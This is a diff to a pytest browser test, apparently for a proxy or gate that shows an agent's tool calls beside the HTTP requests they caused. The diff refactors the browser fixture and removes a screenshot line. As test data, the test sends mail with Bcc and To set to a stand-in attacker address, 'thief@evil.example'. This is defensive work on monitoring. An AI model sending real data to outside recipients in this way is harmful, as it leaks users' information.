@@ -48,6 +48,12 @@ RULES = f"""
 
 
 @pytest.fixture(scope="module")
+def browser():
+    with chromium() as running:
+        yield running
+
+
+@pytest.fixture(scope="module")
 def shared_service(shared_upstream):
     with MailService(shared_upstream.authority, shared_upstream.authority) as running:
         yield running
@@ -101,9 +107,9 @@ def rows(flows, session):
 
 
 @pytest.mark.browser
-def test_a_call_stands_beside_the_requests_that_it_caused(gate, upstream, service, tmp_path):
+def test_a_call_stands_beside_the_requests_that_it_caused(gate, upstream, service, browser):
     session = gate.session()
-    with chromium() as browser, watched_page(browser, viewport={"width": 1280, "height": 720}) as page:
+    with watched_page(browser) as page:
         log_in(page, gate)
         call(gate, session, "send", do="mail", value=MAIL | {"Bcc": "thief@evil.example"})
         call(gate, session, "send", do="mail", value=MAIL | {"To": "thief@evil.example"})
@@ -130,7 +136,6 @@ def test_a_call_stands_beside_the_requests_that_it_caused(gate, upstream, servic
         expect(shown).to_contain_text('"do": "mail"')
         listed.nth(1).click()
         expect(shown).to_contain_text("caused by    send at mailer")
-        page.screenshot(path=tmp_path / "mitmweb.png")  # docs/images/mitmweb.png
 
         page.get_by_text("Flow List", exact=True).click()
         page.get_by_placeholder("Search").fill(f"~comment {flows[2]['comment'].split()[-1]}")
